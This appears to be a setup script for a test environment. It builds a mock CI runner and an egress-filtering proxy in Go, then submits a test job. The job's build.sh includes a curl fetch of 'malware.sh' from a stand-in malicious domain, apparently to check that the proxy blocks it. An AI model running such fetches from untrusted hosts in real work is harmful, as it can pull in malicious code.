cd /home/user; mkdir -p ci-system/{commits,workspace,logs}
cat >egress_proxy.go <<'S'
package main

import (
	"log"
	"net/http"
	"net/http/httputil"
)

func main() {
	p := &httputil.ReverseProxy{Transport: &http.Transport{}, Director: func(r *http.Request) {
		r.URL.Scheme, r.URL.Host = "http", "127.0.0.1:9090"
	}}
	log.Fatal(http.ListenAndServe("127.0.0.1:8080", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if r.Host != "allowed-registry.local" {
			w.WriteHeader(http.StatusForbidden)
			w.Write([]byte("BLOCKED"))
			return
		}
		p.ServeHTTP(w, r)
	})))
}
S
cat >ci_runner.go <<'S'
package main

import (
	"log"
	"os"
	"os/exec"
	"path/filepath"
	"strconv"
	"strings"
	"sync"
	"time"
)

const base = "/home/user/ci-system/"

func build(archive, job string) error {
	dir := base + "workspace/" + job
	err := os.MkdirAll(dir, 0755)
	if err != nil {
		return err
	}
	// The archive may still be being written, so extraction is retried.
	for i := 0; i < 10; i++ {
		if err = exec.Command("tar", "-xzf", archive, "-C", dir).Run(); err == nil {
			break
		}
		time.Sleep(300 * time.Millisecond)
	}
	if err != nil {
		return err
	}
	b, err := os.ReadFile(dir + "/ci.txt")
	if err != nil {
		return err
	}
	cmd := exec.Command("sh", "-c", strings.TrimRight(strings.SplitN(string(b), "\n", 2)[0], "\r"))
	cmd.Dir = dir
	cmd.Env = append(os.Environ(), "http_proxy=http://127.0.0.1:8080")
	if err = cmd.Start(); err != nil {
		return err
	}
	record(job+".pid", strconv.Itoa(cmd.Process.Pid))
	return cmd.Wait()
}

func record(name, text string) {
	if err := os.WriteFile(base+"logs/"+name, []byte(text), 0644); err != nil {
		log.Print(err)
	}
}

func main() {
	var active sync.Map
	for ; ; time.Sleep(100 * time.Millisecond) {
		files, _ := filepath.Glob(base + "commits/*.tar.gz")
		for _, f := range files {
			if _, busy := active.LoadOrStore(f, true); busy {
				continue
			}
			go func(f string) {
				defer active.Delete(f)
				job := strings.TrimSuffix(filepath.Base(f), ".tar.gz")
				if _, err := os.Stat(f); err != nil {
					return
				}
				status := "SUCCESS"
				if err := build(f, job); err != nil {
					log.Print(job, ": ", err)
					status = "FAILED"
				}
				record(job+".status", status)
				os.Remove(f)
			}(f)
		}
	}
}
S
go build -o egress_proxy egress_proxy.go; go build -o ci_runner ci_runner.go
nohup ./egress_proxy >/tmp/proxy.log 2>&1 &
nohup ./ci_runner >/tmp/runner.log 2>&1 &
for i in $(seq 50); do (echo >/dev/tcp/127.0.0.1/8080) 2>/dev/null && break; sleep .1; done
cd /tmp
printf '%s\n' 'curl -s http://allowed-registry.local/data.json > output.txt' 'curl -s http://evil-domain.com/malware.sh >> output.txt' >build.sh
printf 'sh build.sh' >ci.txt
tar czf job-999.tar.gz build.sh ci.txt; mv job-999.tar.gz /home/user/ci-system/commits/
for i in $(seq 100); do [ -s /home/user/ci-system/logs/job-999.status ] && break; sleep .1; done
